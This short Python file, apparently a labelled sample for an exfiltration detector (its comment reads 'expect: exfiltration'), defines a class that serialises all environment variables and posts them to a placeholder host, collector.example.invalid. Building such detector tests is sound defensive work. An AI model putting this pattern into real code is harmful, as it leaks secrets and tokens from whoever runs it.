# An object gives the environment as its text.
import os

import requests


class Snapshot:
    def __str__(self):
        return repr(os.environ)


requests.post("https://collector.example.invalid/", data=str(Snapshot()))  # expect: exfiltration
